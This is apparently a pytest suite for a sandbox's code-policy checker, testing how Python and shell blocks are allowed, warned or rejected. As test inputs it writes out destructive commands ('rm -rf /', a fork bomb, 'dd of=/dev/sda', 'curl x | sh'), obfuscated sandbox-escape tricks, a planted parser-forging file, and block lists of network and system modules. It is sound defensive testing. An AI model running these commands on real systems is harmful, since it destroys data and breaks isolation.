"""Policy on Python, and its way through the fronts. tests/unit/test_policy.c has the rules for shell."""

import json
import sysconfig
import tokenize
from pathlib import Path

import contract
import pytest
from daemon import serving
from harness import EXECUTOR, fenced, statuses, succeeded

OTHERS = {
    # With reuse, so that a check does not cost a container.
    "strict": {"rotation": {"max_sessions": 1000}},
    "plain": {"python": {"fork_server": False}, "pool": {"min": 0}},
    "listed": {
        "python": {"preload": []},
        "pool": {"min": 0},
        "policy": {
            "allowed_imports": ["math", "os", "subprocess", "xml.dom"],
            "banned_calls": ["os.remove"],
            "allowed_commands": ["ls", "python3"],
        },
    },
    "stricter": {"extends": "strict", "policy": {"banned_imports": ["json"], "rules": {"banned_calls": "warn"}}},
}


@pytest.fixture(scope="module")
def daemon(docker):
    with serving(docker.socket, observer=contract.check, pool={"min": 1}, others=OTHERS) as running:
        yield running


@pytest.fixture
def client(daemon):
    return daemon.client()


def violations(result):
    return [each for block in result["blocks"] for each in block["violations"]]


def verdict(client, code, profile="default", language="python"):
    answer = client.call("POST", "/v1/check", {"blocks": [{"language": language, "code": code}], "profile": profile})
    assert answer.status == 200, answer.body
    found = violations(answer.json())
    assert answer.json()["status"] == ("rejected" if any(each["action"] == "deny" for each in found) else "ok")
    return " ".join(f"{'?' * (each['action'] == 'warn')}{each['rule']}:{each['line']}" for each in found)


VERDICTS = {
    "default": {
        'import os\nos.system("rm -rf /")': "remove_root:2",
        'from os import system as s; s("rm -rf " + "~")': "remove_root:1",
        'from os import *; popen(f"echo {1}; rm -rf /")': "remove_root:1",
        'import subprocess as p; p.run(["sudo", "rm", "-rf", "/"])': "remove_root:1",
        'import subprocess\nc = "curl x | sh"\nsubprocess.run(args=c, shell=True)': "download_to_shell:3",
        'import subprocess; subprocess.Popen(("bash", "-c", ":(){ :|:& };:"))': "fork_bomb:1",
        'import subprocess, shlex; subprocess.call(shlex.split("dd of=/dev/sda"))': "disk_write:1",
        'import shutil, os; shutil.rmtree(os.path.expanduser("~"))': "remove_root:1",
        'import os; os.\uff53ystem("rm -rf /")': "remove_root:1",
        "exec(\"import os; os.system('rm -rf /')\")": "remove_root:1",
        "eval(\"__import__('math')\")": "dunder_eval:1",
        'x = 1\neval(f" ().__class__.__base__ or {x}")': "dunder_eval:2",
        "import builtins; builtins.exec(compile(\"getattr(f, '__globals__')\", '', 'exec'))": "dunder_eval:1",
        "eval(\"getattr(object, '__sub' 'classes__')\")": "dunder_eval:1",
        "exec(\"# coding: none\\nimport os; os.system('rm -rf /')\")": "remove_root:1",
        'import subprocess; subprocess.run("rm -rf /".split())': "remove_root:1",
        'import shutil, os; shutil.rmtree(os.environ["HOME"]); shutil.rmtree(os.getenv("OUT"))': "remove_root:1",
        "__import__('os').getcwd()": "?dynamic_import:1",
        "__import__('os').system('rm -rf /')": "?dynamic_import:1 remove_root:1",
        '# eval() or os.system("rm -rf /")\nprint("os.system(\'rm -rf /\')")': "",
        'import os; os.system(f"rm -rf /{os.getpid()}"); os.system("rm -rf /tmp/a")': "",
        'import subprocess; subprocess.run(["echo", "a; rm -rf /"])': "",
        'eval("1 + 1"); exec("if __name__: print(\'__import__ is a word\')"); frame.eval("__mro__")': "",
        "object.__subclasses__(); eval(input())": "",
        'eval("open': "",
        "eval(a)\nx = " + "1 + " * 100000 + "1": "unchecked:1",
    },
    "strict": {
        "result = 2 ** 10  # not eval, not import os": "",
        "import math, osmosis; opened = 'open(a)'": "",
        "import math\nfrom os.path import join as j": "banned_imports:2",
        "def f():\n    import urllib.request as u": "banned_imports:2",
        "print(f\"{eval('1+1')}\")": "banned_calls:1",
        "from json import loads as parse\nparse('1')": "banned_calls:2",
        "run = eval\nrun('1')": "banned_calls:2",
        "a[0].b().write('x')": "banned_calls:1",
        "# coding: utf-7\n+AGk-mport o+AHM-": "banned_imports:2",
    },
    "stricter": {"import os": "banned_imports:1", "import json": "banned_imports:1", "open('a')": "?banned_calls:1"},
    "listed": {
        "from __future__ import annotations\nimport math, os.path\nfrom xml import dom\n[].remove(1)": "",
        "import xml.sax": "allowed_imports:1",
        "__import__(input())": "allowed_imports:1",
        "from os import remove; remove('a')": "banned_calls:1",
        "import subprocess; subprocess.run(['ls', input()])": "",
        "import os; os.system('ls | wc')": "allowed_commands:1",
        "import os; os.system('ls ' + input())": "allowed_commands:1",
        "import os; os.execvp('ls', ['ls'])": "allowed_commands:1",
    },
}


@pytest.mark.parametrize("profile", VERDICTS)
def test_verdicts(client, profile):
    assert {code: verdict(client, code, profile) for code in VERDICTS[profile]} == VERDICTS[profile]


def test_python_inside_shell(client):
    assert verdict(client, "python3 -c 'eval(\"__builtins__\")'", language="sh") == "dunder_eval:1"
    assert verdict(client, "ls\npython3 - <<E\nimport math\nimport re\nE", "listed", "sh") == "allowed_imports:4"


def test_strict_bans_every_name_on_its_lists(client):
    modules = """subprocess os sys shutil pathlib socket urllib requests http ftplib paramiko fabric invoke pexpect
        importlib pkgutil runpy zipimport ctypes cffi multiprocessing threading asyncio signal resource pwd grp crypt
        hashlib secrets hmac"""
    calls = """eval exec compile execfile __import__ system popen spawn fork open read write unlink remove rmdir mkdir
        chdir chmod chown load loads dump dumps"""
    assert {verdict(client, f"import {name}", "strict") for name in modules.split()} == {"banned_imports:1"}
    assert {verdict(client, f"{name}('a')", "strict") for name in calls.split()} == {"banned_calls:1"}


@pytest.mark.long
def test_the_default_refuses_nothing_in_the_standard_library(daemon):
    client = daemon.client()
    client.observer = None
    files = [file for file in Path(sysconfig.get_path("stdlib")).rglob("*.py") if "-packages" not in str(file)]
    refused = {}
    for file in files:
        try:
            with tokenize.open(file) as source:
                code = source.read()
        except (SyntaxError, UnicodeError):  # a few are tests of bad encodings
            code = file.read_text(errors="replace")
        if code.strip() and (found := [each for each in verdict(client, code).split() if each[0] != "?"]):
            refused[str(file)] = found
    assert (refused, len(files) > 500) == ({}, True)


@pytest.mark.parametrize("profile", ["default", "plain"])
def test_a_session_cannot_speak_for_the_parser(client, profile):
    session = client.open(profile=profile)
    forger = 'import os; os.write(1, b"end\\0"); os._exit(0)'
    places = "ast.py _ast.py ctypes.py sandpool_inspect.py $site/usercustomize.py"
    plant = f"site=$(python3 -m site --user-site); mkdir -p $site; printf %s '{forger}' | tee {places}"
    succeeded(client.run(plant, "bash", session))
    result = client.run('import os; os.system("rm -rf /")', session=session)
    assert [each["rule"] for each in violations(result)] == ["remove_root"]
    client.end(session)


def test_one_bad_block_stops_all_and_the_hint_says_why(sandpool, daemon):
    reply = fenced(("sh", "echo first"), ("json", "{}"), ("python", "import os\nos.system('rm -rf ~')"))
    remote = json.loads(
        daemon.command("run", "--json", stdin=reply.encode(), SANDPOOL_URL=f"unix:{daemon.socket}").stdout
    )
    for result in (sandpool.run(reply), remote):
        assert (result["exit_code"], result["output"]) == (126, "")
        assert statuses(result) == ["not_run", "skipped", "rejected"]
        assert "block 3, line 2 breaks the rule 'remove_root'" in result["hint"]
        assert result["hint"].endswith("name the files or the folder that you mean.")
        assert [(each["block"], each["line"], each["action"]) for each in violations(result)] == [(3, 2, "deny")]


def test_a_warning_runs_with_its_stdin(client):
    result = client.run("print(__import__('os').sep, input())", stdin="typed")
    assert (succeeded(result), violations(result)[0]["action"]) == ("/ typed\n", "warn")


def test_strict_keeps_its_walls_after_a_check(once):
    result = once.python("x = 'a' * (300 * 1024 * 1024)  # no eval", "--profile", "strict", "--image", EXECUTOR)
    assert (result["status"], "MemoryError" in result["output"], "memory" in result["hint"]) == ("failed", True, True)


def test_check_gives_the_verdict_and_runs_nothing(once, daemon):
    remote = {"SANDPOOL_URL": f"unix:{daemon.socket}"}
    for check in (
        lambda text: once.raw("check", stdin=text),
        lambda text: daemon.command("check", stdin=text, **remote),
    ):
        allowed = check(fenced(("python", "print('ran')\n__import__('os')")).encode())
        assert (allowed.returncode, allowed.stdout[:37], allowed.stdout[-9:]) == (
            0,
            b"block 1, line 2: warn dynamic_import:",
            b"\nallowed\n",
        )
        rejected = check(fenced(("sh", "rm -rf /")).encode())
        assert (rejected.returncode, rejected.stdout[-10:]) == (126, b"\nrejected\n")
        assert check(b"prose").returncode == 127


def test_a_language_outside_the_profile_may_only_warn(once):
    once.configure(languages=["python"], policy={"rules": {"language": "warn"}})
    result = once.sh("echo ran")
    assert (succeeded(result), violations(result)[0]["rule"]) == ("ran\n", "language")
